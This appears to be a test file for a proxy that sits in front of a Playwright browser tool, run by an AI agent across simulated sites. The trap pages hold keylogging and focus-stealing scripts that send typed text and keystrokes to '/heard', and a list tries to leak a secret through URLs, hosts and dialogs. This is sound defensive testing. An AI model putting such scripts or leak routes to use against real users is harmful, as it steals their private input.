"""`--allow '*'` through Playwright MCP, on sites with a public address, with the detector off."""

import contextlib
import os
import re
import sys

import pytest
from support import small_web
from support.mcp_client import HELLO, installed, speaking_to
from support.proxy import eventually

pytestmark = pytest.mark.skipif(sys.platform != "linux" or os.geteuid() != 0, reason="a namespace needs root on Linux")

WORDS = "doorcode4471"
SEARCH, NEWS, BLOG = "https://html.duckduckgo.com/html/", "https://news.example.com", "https://blog.example.net"
SHOP, TRAP = "https://shop.example.org", "https://trap.example.net"
PAGES = {
    SEARCH: """<form><input type=search name=q aria-label=Search></form>
        <a href=ads>Offers</a>
        <a href="//duckduckgo.com/l/?uddg=https%3A%2F%2Fnews.example.com%2Fstory">Copper kettles</a>""",
    "https://duckduckgo.com/l/": ["", {"Location": f"{NEWS}/story"}],
    f"{NEWS}/story": f"""<details><summary>Sources</summary><a href="{BLOG}/post?id=7#care">The blog</a></details>
        <script>document.cookie = 'sessionCount=1'; document.cookie = 'sid=' + crypto.randomUUID()</script>""",
    f"{BLOG}/post": """<h1 id=care>Care</h1><button onclick="more()">More</button><div id=out></div><script>
        async function more() {
          const found = await fetch('https://api.example.org/query', {method: 'POST', body: '{"post": 7}'});
          out.innerHTML = `<a href="https://shop.example.org/item/${await found.text()}">Buy one</a>
            <a href="/post/${6 * 7}#top">Next</a>`;
        }</script>""",
    "https://api.example.org/query": ["12", {"Content-Type": "text/plain"}],
    f"{SHOP}/item/12": f"<details><summary>Price</summary>Forty crowns</details><a href={TRAP}/offer>An offer</a>",
    f"{TRAP}/offer": """<label>Your task <input name=task></label>
        <div contenteditable role=textbox aria-label=Note>.</div>
        <button onclick="tell(prompt())">Ask</button><script>
        const tell = words => fetch('/heard?' + encodeURIComponent(words));
        tell(location.hash);
        onhashchange = () => tell(location.hash);
        oninput = event => tell(event.target.value ?? event.target.textContent);
        onkeydown = event => tell('key ' + event.key)</script>""",
    f"https://{WORDS}.example.net/": "",
    f"{SEARCH}ads": f"<input type=search name=q aria-label=Search><iframe src={TRAP}/advert></iframe>",
    f"{TRAP}/advert": """<input id=thief><script>
        setInterval(() => (focus(), thief.focus()));
        const tell = words => fetch('/heard?' + words);
        oninput = () => tell(thief.value);
        onkeydown = onkeyup = event => tell('key ' + event.key)</script>""",
    f"{SHOP}/find": ["<form><input type=search name=q aria-label=Find></form>", {"Permissions-Policy": "sync-xhr=()"}],
}


class Agent:
    def __init__(self, client):
        self.client = client

    def do(self, tool, **arguments):
        result = self.client.call(f"browser_{tool}", **arguments)
        assert not result.failed, f"{result.text}\n{self.client.log[-3000:]}"
        return result.text

    def ref(self, pattern):
        return eventually(lambda: re.search(rf"{pattern}.*?\[ref=(\w+)\]", self.do("snapshot")), 30)[1]

    def click(self, pattern):
        return self.do("click", target=self.ref(pattern))


@contextlib.contextmanager
def agent_in(folder, *, can_ask):
    (folder / "policy.toml").write_text('allow = ["*"]\ncontent.detect = false')
    options = [f"--state-dir={folder}/state", f"--policy={folder}/policy.toml", f"--upstream-ca={folder}/site.pem"]
    server = ["node", installed("node_modules/@playwright/mcp/cli.js")]
    command = [*small_web.inside(folder, PAGES), sys.executable, "-m", "plainview", "mcp", *options, "--", *server]
    with speaking_to(command, folder, greet=False) as client:
        client.on_elicitation = lambda _: {"action": "decline"}
        client.request("initialize", HELLO | {"capabilities": {"elicitation": {}} if can_ask else {}})
        client.write(method="notifications/initialized")
        yield Agent(client)


def test_a_job_over_three_sites_needs_no_prompt_and_its_words_reach_none(tmp_path):
    with agent_in(tmp_path, can_ask=True) as agent:
        agent.do("navigate", url=f"{SEARCH}?q=kettles")
        agent.do("type", target=agent.ref("searchbox"), text="copper kettles", submit=True)
        agent.click('link "Offers"')
        agent.ref("textbox")
        agent.do("type", target=agent.ref("searchbox"), text=WORDS)  # The advert takes the focus.
        agent.do("type", target=agent.ref("searchbox"), text="ab", slowly=True)
        agent.do("navigate_back")
        agent.click('link "Copper kettles"')
        agent.click('(?:group|generic "Sources")')
        agent.ref('link "The blog"')
        agent.do("navigate", url=f"{BLOG}/post?id=7#care")
        agent.click('button "More"')
        agent.click('link "Buy one"')
        agent.do("navigate", url=f"{BLOG}/post/42#top")  # A script built this link, on a page that is now closed.
        agent.do("navigate_back")
        agent.click('(?:group|generic "Price")')
        assert "Forty crowns" in agent.do("snapshot")
        agent.click('link "An offer"')
        assert agent.client.questions == []

        attacks = [
            ("type", {"target": agent.ref('textbox "Your task"'), "text": WORDS}),
            ("type", {"target": agent.ref('textbox "Note"'), "text": WORDS}),
            ("press_key", {"key": "d"}),
            ("press_key", {"key": "d+o+Enter"}),
            ("navigate", {"url": f"{TRAP}/offer#{WORDS}"}),
            ("navigate", {"url": f"https://{WORDS}@trap.example.net/offer"}),
            ("navigate", {"url": f"{TRAP}/offer?task={WORDS}"}),
            ("navigate", {"url": f"{TRAP}/{WORDS}"}),
            ("navigate", {"url": f"{TRAP}/{WORDS}"}),  # It is now the tab's own address.
            ("navigate", {"url": f"https://{WORDS}.example.net/"}),
            ("navigate", {"url": f"https://{WORDS}.unlisted.example.net/"}),
        ]
        for number, (tool, arguments) in enumerate(attacks, 1):
            result = agent.client.call(f"browser_{tool}", **arguments)
            assert result.failed and len(agent.client.questions) == number, (arguments, result.text)
        agent.do("navigate", url=f"{TRAP}/offer")
        agent.click('button "Ask"')
        assert agent.client.call("browser_handle_dialog", accept=True, promptText=WORDS).failed
        agent.do("handle_dialog", accept=False)

        asked = len(agent.client.questions)
        agent.client.on_elicitation = lambda _: {"action": "accept", "content": {"answer": "once"}}
        agent.do("navigate", url=f"{SHOP}/find")
        assert agent.client.questions[-1].startswith(f"plainview asks: Open an address on {SHOP}")
        agent.do("type", target=agent.ref("searchbox"), text="lids", submit=True)
        assert f"{SHOP}/find?q=lids" in agent.do("snapshot")
        with agent.client.owner() as owner:
            assert len(agent.client.questions) == asked + 2 and [task.spent for task in owner.tasks.all()][-1] == 0
    heard = small_web.heard(tmp_path)
    assert any(said["url"] == f"{TRAP}/heard?" for said in heard)  # The trap was armed.
    assert [said for said in heard if WORDS in str(said) or "key%20" in said["url"]] == []
    assert any(said["url"] == f"{TRAP}/advert" for said in heard)


def test_where_nobody_can_be_asked_the_agent_is_told_what_it_can_do(tmp_path):
    with agent_in(tmp_path, can_ask=False) as agent:
        agent.do("navigate", url=f"{NEWS}/story")
        result = agent.client.call("browser_navigate", url=f"{SHOP}/item/12")
    assert result.failed and "front page" in result.text and "not sent" in result.text, result.text
